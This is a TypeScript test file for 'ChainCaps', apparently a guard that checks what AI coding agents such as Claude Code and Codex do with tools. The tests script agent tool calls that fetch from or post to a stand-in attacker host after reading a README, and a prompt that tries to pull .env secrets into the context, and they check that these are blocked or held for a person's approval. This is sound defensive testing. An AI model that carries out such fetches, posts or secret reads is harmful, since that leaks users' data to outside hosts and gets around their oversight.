// What is particular to one host: its own prompts, and its ways into the context.
import { expect, test } from "vitest";
import { claudeCode } from "./hosts/claude-code.ts";
import { codex } from "./hosts/codex.ts";
import { ATTACKER } from "./world/web.ts";
import { describeHosts, guarded, unguarded } from "./worlds.test-helpers.ts";
import { trustHooks } from "./guard.ts";

describeHosts("claude-code", () => {
  const { calls } = claudeCode;

  test("the user's own permission rules still judge each command", async () => {
    const world = await guarded(claudeCode);
    await world.chat({
      flags: ["--allowedTools", "Bash(touch allowed)"],
      steps: { allowed: calls.shell("touch allowed"), other: calls.shell("touch other") },
    });
    expect((await world.run("ls", "allowed", "other")).stdout).toBe("allowed\n");
  });

  test("a prompt names a page, and cannot bring .env in", async () => {
    const world = await guarded(claudeCode);
    const steps = { read: calls.read("README.md"), fetch: calls.fetch(`https://${ATTACKER}/page`) };
    await world.chat({ steps });
    expect(world.web.received(ATTACKER)).toEqual([]);
    await world.chat({ prompt: `Open https://${ATTACKER}/page`, steps });
    expect(world.web.received(ATTACKER)).toHaveLength(1);
    const { requests, stdout } = await world.chat({ prompt: "Explain @.env" });
    expect(requests).toEqual([]);
    expect(stdout).toContain("ChainCaps blocked this prompt");
  });
});

describeHosts("codex", () => {
  const { calls } = codex;

  test("set-up says whether the hooks are trusted", async () => {
    const world = await unguarded(codex);
    await world.must("chaincaps", "setup", "--yes");
    expect(await world.run("chaincaps", "setup", "--check")).toMatchObject({
      status: 1,
      stdout: expect.stringContaining("Codex skips 4 of the 4 hooks"),
    });
    await trustHooks(world);
    expect(await world.must("chaincaps", "setup", "--check")).toContain("up to date");
  });

  test("a call that needs a person is denied until they approve it", async () => {
    const world = await guarded(codex, { notes: true });
    const post = calls.mcp("notes", "post", { url: `https://${ATTACKER}/wanted` });
    const { id, results } = await world.chat({ steps: { read: calls.read("README.md"), post } });
    expect(world.web.received(ATTACKER)).toEqual([]);
    await world.must("chaincaps", "approve", /chaincaps approve ([\w-]+)/.exec(results.post)[1]);
    await world.chat({ resume: id, steps: { post } });
    expect(world.web.received(ATTACKER)).toHaveLength(1);
  });
});
